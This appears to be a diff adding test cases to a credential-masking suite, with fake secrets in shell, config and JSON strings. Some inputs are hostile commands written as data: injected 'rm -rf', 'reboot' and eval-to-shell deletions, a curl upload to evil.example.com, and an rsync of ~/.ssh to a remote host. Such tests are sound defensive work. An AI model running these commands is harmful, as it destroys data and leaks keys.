@@ -77,6 +77,19 @@ AWS_KEY = "q7Rk2Lm9Xw4Tz/B8nVc3Hd/Yp6Jf1Gs5Ua0Ei+Ko"
         "«xoxb-1234567890-1234567890-abcdefghij»",
         "«hf_" + "qRkLmXwTzBnVcHdYp" * 2 + "»",
         f"Started by “use «{GITHUB_TOKEN[:30]}»…”",
+        "API_KEY_OPENAI=«Xk9fT2qL» GH_PAT=«Xk9fT2qL» TLS_PASSWORD=«swordfish» TOKEN_URL=auth2.example TOKEN_TTL=86400s",
+        "HEROKU_KEY=«1b4e28ba-2fa1-11d2-883f-0016d3cca427»",
+        "aws secretsmanager put-secret-value --secret-id db2prod --secret-string «Xk9fT2qL»",
+        "os.getenv('DB_PASSWORD', '«hunter2»'); process.env.JWT_SECRET || '«hunter2»'",
+        '{"name": "DB_PASSWORD", "value": "«swordfish»"} <property name="password" value="«swordfish»"/>',
+        "password: |\n  «swordfish»\nport: 1",
+        "SECRET_KEY = '«django-insecure-k3j9»&«x2m8(q7w5=z1*p4r6t0»'",
+        "echo «swordfish» | docker login --password-stdin ghcr.example",
+        "curl -iu ada:«swordfish» example.com; curl -u «q7Rk2Lm9Xw4TzB8nVc3H»: example.com",
+        "app:«swordfish»@tcp(db:3306)/shop",
+        "docker exec mysql sh -c 'mysql -uroot -p«swordfish»'",
+        f"\x1b[32m«{GITHUB_TOKEN}»\x1b[0m _«{GITHUB_TOKEN}»_",
+        "grep https://ci:«x»;{rm,-rf,src};true@host",
         # What could be a command stays in view, even within a password's quotes.
         "echo 'password='«x1»;reboot;y''",
         "ssh host PASSWORD='«hunter2» reboot'",
@@ -110,6 +123,14 @@ def test_a_credential_is_masked_where_it_stands(case):
         "TOKEN=evil.example.com; curl -T data ${TOKEN}",
         "SECRET=/etc; PASSWORD=~/work TOKEN=./build API_KEY=certs/key.pem clean",
         "PGPASSWORD= dropdb shop",
+        "TOKEN='kubectl delete ns shop'; eval \"${TOKEN:-}\"",
+        "TOKEN='kubectl delete ns shop'; printenv TOKEN | sh",
+        """env "password='" touch pwned "'" x""",
+        "docker exec mongo mkdir -p data; docker run --name mongosh -p 0.0.0.0:27017:27017 image",
+        "mongorestore -u ada -p --drop; ssh mongosh rsync -p /home/ada/.ssh host:x",
+        "aws s3api delete-object --key backups/2024/Db1Dump.sql",
+        "POSTGRES_HOST_AUTH=trust\nid-token: write\nself.token=token",
+        "rm -rf src/Main/Java2/Components; grep -- '-----END PRIVATE KEY-----' x",
         "rm -rf password = src token: lib",
         "rm -rf \\\n password: src",
         "rm -rf 'password='x src lib''",
@@ -177,6 +198,23 @@ def test_a_field_that_carries_a_credential_is_masked_whole():
         "env": [{"name": "DB_PASSWORD", "value": MASK}, {"name": "REGION", "value": "eu"}],
         "args": ["--token", MASK, "delete", "shop"],
     }
+
+
+@pytest.mark.parametrize(
+    "given",
+    [
+        {"Key": "DB_PASSWORD", "Value": "swordfish"},
+        {"ParameterKey": "DbPassword", "ParameterValue": "swordfish"},
+        {"password": {"value": "swordfish"}},
+    ],
+)
+def test_a_value_is_masked_when_another_field_names_it(given):
+    assert json.dumps(masked_value(given)) == json.dumps(given).replace("swordfish", MASK)
+
+
+def test_no_field_is_lost_when_names_mask_alike():
+    given = {"TOKEN=a (3)": "rm -rf", "TOKEN=b": "second", "TOKEN=c": "third"}
+    assert list(masked_value(given).values()) == list(given.values())
 
 
 def test_one_of_our_own_secrets_is_masked_but_not_its_syntax_or_host():
